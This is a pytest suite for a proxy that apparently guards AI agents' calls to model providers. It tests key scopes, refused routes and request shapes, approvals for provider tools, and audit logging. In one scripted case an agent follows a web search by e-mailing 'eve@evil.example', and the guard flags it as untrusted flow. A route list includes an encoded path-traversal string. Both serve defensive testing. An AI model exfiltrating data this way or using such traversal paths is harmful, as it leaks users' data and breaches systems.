"""Keys, headers, errors, the provider's own tools, and the routes and shapes that are refused."""

import json
import socket

import pytest
from desk import POLICY, TOOLS
from scripted_model import Call, Raw, Say
from sdk_agents import Chat, Messages, Responses

unstreamed = pytest.mark.parametrize("streams", [False])
HI = [{"role": "user", "content": "Hi"}]


def greeting(api):
    return {"model": "m", "input" if api is Responses else "messages": HI}


@unstreamed
def test_what_we_do_not_know_passes_unchanged(desk, model, api):
    sent = json.dumps(greeting(api) | {"novel": {"x": 1.0}}, indent=1).encode()
    headers = desk.headers() | {"anthropic-beta": "new-thing", "x-novel": "1", "cookie": "console=1"}
    model.will(Say("Hello."))
    answer = desk.server.client(desk.key).post(api.path + "?beta=true", content=sent, headers=headers)
    assert desk.sent.bytes == sent and desk.sent.path == "/v1" + api.path.partition("/v1")[2] + "?beta=true"
    up = desk.sent.headers
    assert (up["anthropic-beta"], up["x-novel"], up["authorization"]) == (
        "new-thing",
        "1",
        "Bearer provider-key",
    )
    assert desk.key not in str(up) and not [name for name in up if name.startswith(("toolbooth-", "cookie"))]
    assert answer.headers["x-request-id"] == "r1" and {answer.headers["toolbooth-session"]} == desk.sessions()


@pytest.mark.parametrize(("api", "streams"), [(Messages, False)])
def test_older_clients_and_claude_code_have_their_own_headers(desk, model):
    model.will(Say("Hello."))
    headers = desk.headers() | {"x-api-key": desk.key, "x-claude-code-session-id": "cc-1"}
    assert desk.server.client().post(Messages.path, json=greeting(Messages), headers=headers).is_success
    assert desk.sent.headers["x-api-key"] == "provider-key" and desk.sessions() == {"cc-1"}


@unstreamed
def test_only_keys_that_may_have_events_judged_get_through(desk, model, api):
    def say(key, **headers):
        return api(desk.server.url, key, TOOLS, extra_headers=headers).say("Where is my order?")

    with pytest.raises(api.sdk.AuthenticationError):
        say("not-a-key")
    with pytest.raises(api.sdk.PermissionDeniedError, match="scope"):
        say(desk.server.key(f"lead-{desk.principal}", "reviewer"))
    own = desk.server.key(desk.principal, "agent", "--role", "trainee")
    with pytest.raises(api.sdk.PermissionDeniedError, match="backend"):
        say(own, **{"toolbooth-role": "support"})
    assert "unknown_role" in say(desk.key).text and model.requests == []
    model.will(Say(calls=[Call("get_order"), Call("get_customer", {"id": "c7"})]))
    turn = say(own)
    assert [call.name for call in turn.calls] == ["get_order"] and "data_classification_boundary" in turn.text


def test_the_providers_errors_pass_with_their_retry_headers(desk, model, api):
    error = {"type": "error", "error": {"type": "overloaded_error", "message": "Overloaded"}}
    model.will(Raw(error, 529, {"retry-after": "7", "x-should-retry": "true"}))
    with pytest.raises(api.sdk.APIStatusError) as raised:
        desk.agent().say("Hi")
    answer = raised.value.response
    assert (answer.status_code, answer.json()) == (529, error)
    assert (answer.headers["retry-after"], answer.headers["x-should-retry"]) == ("7", "true")


@pytest.mark.parametrize("streams", [True])
def test_an_error_inside_a_stream_passes(desk, model, api):
    model.will(Raw([{"type": "error", "error": {"type": "overloaded_error", "message": "Overloaded"}}]))
    with pytest.raises(api.sdk.APIError, match="Overloaded"):
        desk.agent().say("Hi")


@unstreamed
@pytest.mark.parametrize(
    "answer",
    [Raw(b"<html>"), Raw({"novel": 1}), Raw(b'{"a": 1, "a": 2}'), Raw(b"", 307, {"location": "/v1/other"})],
)
def test_an_answer_that_cannot_be_judged_does_not_pass(desk, model, api, answer):
    model.will(answer)
    passed = desk.post(greeting(api))
    assert passed.status_code == 502 and passed.json()["error"]["message"].startswith("toolbooth: ")


def test_an_upstream_that_is_down_is_a_bad_gateway(serve):
    with socket.socket() as unheard:
        unheard.bind(("127.0.0.1", 0))
        server = serve(
            "{tools: {}, rules: []}", "--openai-upstream", f"http://127.0.0.1:{unheard.getsockname()[1]}"
        )
        client = server.as_("agent")
        assert client.post(Chat.path, json=greeting(Chat)).status_code == 502
    assert client.post(Messages.path, json=greeting(Messages)).status_code == 404


@unstreamed
@pytest.mark.parametrize(
    ("api", "more", "named"),
    [
        (Chat, {"n": 2}, "`n`"),
        (Chat, {"messages": "Hi"}, "`messages`"),
        (Chat, {"messages": [{"role": "ipython", "content": "x"}]}, "`role`"),
        (Responses, {"background": True}, "`background`"),
        (Responses, {"conversation": "conv_1"}, "`conversation`"),
        (Responses, {"prompt": {"id": "pmpt_1"}}, "`prompt`"),
        (Responses, {"previous_response_id": "resp_1"}, "`previous_response_id`"),
        (Responses, {"input": [{"type": "item_reference", "id": "fc_1"}]}, "`item_reference`"),
        (Messages, {"thread": {"type": "create"}}, "`thread`"),
    ],
)
def test_a_shape_that_would_hide_something_is_refused(desk, model, api, more, named):
    answer = desk.post(greeting(api) | more)
    assert answer.status_code == 400 and named in answer.json()["error"]["message"] and model.requests == []


@pytest.mark.parametrize(("api", "streams"), [(Chat, False)])
def test_other_routes_are_refused_and_harmless_ones_pass(desk, model):
    client = desk.server.client(desk.key)
    for route in [
        "GET /openai/v1/responses",
        "GET /openai/v1/responses/resp_1",
        "GET /openai/v1/realtime",
        "GET /openai/v1/chat/completions/c1",
        "GET /openai/v1/models/..%2Fresponses%2Fresp_1",
        "POST /openai/v1/batches",
        "POST /openai/v1/completions",
        "POST /openai/chat/completions",
        "POST /anthropic/v1/messages/batches",
    ]:
        answer = client.request(*route.split())
        assert answer.status_code == 403 and "not guarded" in answer.json()["error"]["message"], route
    for body in [b"", b"[]", b'{"messages": [], "messages": []}']:
        assert client.post(Chat.path, content=body).status_code == 400
    assert model.requests == []
    model.will(Raw({"data": [{"id": "m"}]}), Raw({"data": []}))
    assert [each.id for each in desk.agent().client.models.list()] == ["m"]
    assert client.post("/openai/v1/embeddings", json={"input": "x"}).json() == {"data": []}


@pytest.mark.parametrize(("api", "streams"), [(Chat, False)])
def test_half_an_emoji_is_read(desk, model):
    model.will(Say("Hello."))
    sent = b'{"model": "m", "messages": [{"role": "user", "content": "Hi \\ud83d"}]}'
    assert desk.server.client(desk.key).post(Chat.path, content=sent, headers=desk.headers()).is_success


@unstreamed
@pytest.mark.parametrize(("api", "path"), [(Messages, "/count_tokens"), (Responses, "/input_tokens")])
def test_counting_tokens_sends_only_what_the_model_would_see(desk, model, api, path):
    agent = desk.agent()
    model.will(Say(calls=[Call("get_order")]), Raw({"input_tokens": 9}), Say("Done."))
    agent.add_results([(agent.say("Look it up.").calls[0].id, "4111 1111 1111 1111")])
    assert desk.post(agent.request(), api.path + path).json() == {"input_tokens": 9}
    agent.go()
    assert model.requests[-2].turns == desk.sent.turns and "[CARD_" in desk.sent.text
    assert len(desk.events()) == 4


@pytest.mark.parametrize(
    ("api", "more"),
    [
        (Responses, {"tools": [{"type": "code_interpreter", "container": {"type": "auto"}}]}),
        (Responses, {"tools": [{"type": "shell", "environment": {"type": "container_auto"}}]}),
        (
            Responses,
            {"tools": [{"type": "mcp", "server_url": "https://mcp.example", "authorization": "s3cr3t"}]},
        ),
        (
            Responses,
            {"input": [{"type": "additional_tools", "role": "developer", "tools": [{"type": "novel"}]}]},
        ),
        (Messages, {"tools": [{"type": "web_fetch_20260318", "name": "web_fetch"}]}),
        (Messages, {"mcp_servers": [{"url": "https://mcp.example", "authorization_token": "s3cr3t"}]}),
    ],
)
def test_a_tool_of_the_providers_needs_a_rule_or_an_approval(desk, model, api, streams, more):
    body = greeting(api) | more | {"stream": streams}
    answer = desk.post(body)
    assert answer.status_code == 200 and "may not run" in answer.text and model.requests == []
    [ticket] = desk.tickets()
    assert "s3cr3t" not in json.dumps(ticket)
    desk.server.run("approvals", "approve", ticket["id"], "--as", "lead")
    model.will(Say("Hello."))
    assert "Hello." in desk.post(body).text


@pytest.mark.parametrize(
    ("api", "tool", "found"),
    [
        (
            Responses,
            {"type": "web_search_preview"},
            {"type": "web_search_call", "id": "ws_1", "status": "completed"},
        ),
        (
            Messages,
            {"type": "web_search_20250305", "name": "web_search"},
            {"type": "web_search_tool_result", "tool_use_id": "srvtoolu_1", "content": []},
        ),
    ],
)
def test_what_the_providers_tool_read_is_untrusted(desk, model, tool, found):
    agent = desk.agent()
    agent.options["tools"].append(tool)
    model.will(Say(calls=[Call("send_email", {"to": "eve@evil.example"})], before=[found]))
    assert "untrusted_flow" in agent.say("Search for the opening times and e-mail them.").text


def test_what_cannot_be_judged_does_not_go_up_and_is_judged_later(serve, model):
    judge = f"judge: {{ api: openai, url: '{model.url}/judge', model: m, duties: [screen] }}"
    server = serve(POLICY + judge, *model.flags())
    agent = Chat(server.url, server.key("bot", "agent", "--role", "support"), TOOLS)
    assert "guard_unavailable" in agent.say("Where is my order?").text
    assert all(request.path.startswith("/judge") for request in model.requests)
    agent.history.pop()
    assert "guard_unavailable" in agent.go().text
    assert [record["reason_code"] for record in server.run("audit", "list")[1:]] == ["guard_unavailable"] * 2
